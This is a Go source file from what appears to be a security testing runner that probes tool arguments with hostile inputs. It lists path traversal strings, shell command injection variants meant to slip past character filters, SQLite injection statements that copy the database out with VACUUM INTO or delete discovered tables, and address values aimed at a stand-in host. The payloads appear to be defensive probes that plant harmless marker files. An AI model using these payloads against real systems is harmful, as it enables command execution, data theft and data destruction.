package hostile

import (
	"fmt"
	"regexp"
	"slices"
	"strings"

	"msp-verify/runner/internal/observation"
)

// trick is a hostile value. In it, the tag's mark stands for what tells the arguments of a batch apart, the file's for a planted file, and the ending's for that of a new one.
type trick struct {
	aim   observation.Aim
	value string
	// fits picks the arguments that it is for; nil is all that take text.
	fits func(*argument) bool
}

const (
	tagMark, fileMark, endingMark = "{{tag}}", "{{file}}", "{{ending}}"

	folder  = observation.FolderMark + "/"
	host    = observation.HostMark
	newFile = folder + "new" + tagMark + endingMark
	// notes is planted as a folder.
	notes  = folder + "notes" + tagMark
	option = "--output=" + folder + observation.ByOption + tagMark
	// echo is built into every shell.
	command = "echo>" + folder + observation.ByShell + tagMark
	copyDB  = "'" + folder + observation.BySQL + tagMark + ".db'"
	// SQLite stores the first two words in capitals, which tells a table that was made from a statement that was logged.
	makeTable, madeTable = "cReAtE tAbLe verify_made(a)", "CREATE TABLE verify_made"
)

// upward leaves any folder that a value is joined to.
var upward = strings.Repeat("../", 15) + ".."

var suggestsAddress = regexp.MustCompile(`(?i)ur[il]|host|endpoint|domain|server|link|next|cursor|base|path|site|instance|region|tenant|origin|address|source|file`)

func mayBeAddress(a *argument) bool { return suggestsAddress.MatchString(a.Name + " " + a.description) }
func isLocal(a *argument) bool      { return !a.batches }
func onlyQueries(a *argument) bool  { return a.queries }

var tricks = []trick{
	{observation.AtFiles, newFile, nil},
	{observation.AtFiles, folder + fileMark, nil},
	{observation.AtFiles, upward + newFile, nil},
	{observation.AtFiles, upward + folder + fileMark, nil},
	{observation.AtFiles, notes, nil},
	{observation.AtFiles, upward + notes, isLocal},
	{observation.AtFiles, observation.PrefixMark + fileMark, nil},
	{observation.AtFiles, "~/Documents/" + observation.PrefixMark + fileMark, isLocal},
	{observation.AtFiles, "@" + folder + fileMark, nil},
	{observation.AtFiles, "file://" + folder + fileMark, mayBeAddress},

	{observation.AtPrograms, option, nil},
	{observation.AtPrograms, "probe " + option, isLocal},
	// This runs without quotes, in double quotes and in single ones.
	{observation.AtPrograms, "probe$(" + command + ")'$(" + command + observation.CommandEnd, nil},

	{observation.AtStore, "probe'; VACUUM INTO " + copyDB + "; --", onlyQueries},

	{observation.AtAddresses, "http://" + host + "/probe" + tagMark, nil},
	{observation.AtAddresses, "https://" + host + "/probe" + tagMark, nil},
	{observation.AtAddresses, host + "/probe" + tagMark, nil},
	{observation.AtAddresses, observation.VendorMark + "@" + host + "/probe" + tagMark, mayBeAddress},
	{observation.AtAddresses, "//" + host + "/probe" + tagMark, mayBeAddress},
	{observation.AtAddresses, "@" + host + "/probe" + tagMark, mayBeAddress},
	{observation.AtAddresses, host, mayBeAddress},
}

// shellTricks are for an argument that was seen to start a shell. Each gets past a list of the others' characters.
var shellTricks = func() (all []trick) {
	for _, value := range []string{"probe;%s;#", "probe|%s", "probe&%s", "probe\n%s", "probe`%s`", "probe'`%s`'"} {
		all = append(all, trick{aim: observation.AtPrograms, value: fmt.Sprintf(value, command)})
	}
	return all
}()

var (
	suggestsFile = regexp.MustCompile(`(?i)file|path|output|input|attach|upload|import|export|save|report`)
	namedEnding  = regexp.MustCompile(`(?:^|[\s"'*(])(\.[a-z][a-z0-9]{1,4})\b`)
)

// otherEndings are for a file that was refused: those that the tool names, or the usual ones if it seems to want a file.
func otherEndings(a *argument, refusal string) (endings []string) {
	for _, match := range namedEnding.FindAllStringSubmatch(a.description+" "+refusal, len(usualEndings)) {
		endings = append(endings, match[1])
	}
	if endings == nil && suggestsFile.MatchString(a.Name+" "+a.description) {
		endings = slices.Clone(usualEndings)
	}
	slices.Sort(endings)
	return slices.DeleteFunc(slices.Compact(endings), func(ending string) bool { return ending == ".json" })
}

// maxTables bounds those that a statement tries to empty.
const maxTables = 12

var tableName = regexp.MustCompile(`CREATE TABLE "?(\w+)`)

// statements are for an argument that takes SQL. Each gets past some way of telling a query from a change.
func statements(store []byte) (all []trick) {
	changes := []string{"VACUUM INTO " + copyDB, makeTable, "ATTACH " + copyDB + " AS other; CREATE TABLE other.t(a)"}
	var texts []string
	for _, change := range changes {
		for _, before := range []string{"", "/* SELECT */ ", "SELECT 1; ", "SELECT ';' -- '\n; ", "SELECT 1; PRAGMA query_only=0; "} {
			texts = append(texts, before+change)
		}
	}
	for _, table := range tableName.FindAllSubmatch(store, maxTables) {
		texts = append(texts, "WITH t AS (SELECT 1) DELETE FROM "+string(table[1]))
	}
	for _, text := range texts {
		all = append(all, trick{observation.AtStore, text, func(a *argument) bool { return a.takesSQL }})
	}
	return all
}

func (t trick) isFor(a *argument) bool {
	if a.isSwitch {
		return t.value == option
	}
	return t.fits == nil || t.fits(a)
}
